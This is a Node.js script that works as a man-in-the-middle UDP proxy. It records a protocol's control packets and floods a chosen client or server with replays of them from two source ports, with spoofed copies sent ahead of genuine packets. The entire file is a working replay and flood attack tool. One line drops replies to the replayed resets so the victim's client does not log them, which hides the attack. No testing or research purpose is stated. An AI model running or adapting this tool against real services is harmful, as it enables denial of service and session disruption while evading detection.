// A UDP proxy between a client and its server, which floods one of them with control packets that the other has sent:
//  replayer.mjs ADDRESS SERVER PORT Server|Client FILE
// FILE has the first recordings, one to a line in hex. Each control packet that passes is added to them.
// The flood comes both from the address that the victim knows its peer by, and from another port.
import { Buffer } from "node:buffer";
import { createSocket } from "node:dgram";
import { readFileSync } from "node:fs";
import process from "node:process";
import { setInterval } from "node:timers";

const [address, server, port, victimRole, file] = process.argv.slice(2);
const [front, back, stranger] = [0, 1, 2].map(() => createSocket({ type: "udp4", recvBufferSize: 1 << 22 }));
const recordings = readFileSync(file, "utf8")
  .split("\n")
  .map((line) => Buffer.from(line, "hex"));
const ends = { Server: { socket: back, to: { address: server, port } }, Client: { socket: front } };
const victim = ends[victimRole];
const send = (socket, packet, to, then) => to && socket.send(packet, to.port, to.address, then);
let replays = 0;
let answers = 0;

function pass(packet, end) {
  const isControl = packet[0] >> 3 !== 9;
  if (end !== victim || !isControl) return send(end.socket, packet, end.to);
  // A copy from the other port overtakes the packet.
  send(stranger, packet, end.to, () => send(end.socket, packet, end.to, () => recordings.push(packet)));
}

front.on("message", (packet, from) => {
  ends.Client.to = from;
  pass(packet, ends.Server);
});
back.on("message", (packet) => {
  // The client has no use for the answers to the recorded resets, and a stock client would log each one.
  const isAnswerToRecording = packet[0] >> 3 === 8 && packet.includes("old!");
  if (!isAnswerToRecording) pass(packet, ends.Client);
});
stranger.on("message", () => answers++);

setInterval(() => {
  for (let count = 0; count < 40; count++, replays++)
    for (const socket of [stranger, victim.socket]) send(socket, recordings[replays % recordings.length], victim.to);
}, 10);
setInterval(() => process.stdout.write(`${JSON.stringify({ rounds: replays / recordings.length, answers })}\n`), 100);
back.bind(0, () => stranger.bind(0, () => front.bind(port, address, () => process.stdout.write("listening\n"))));
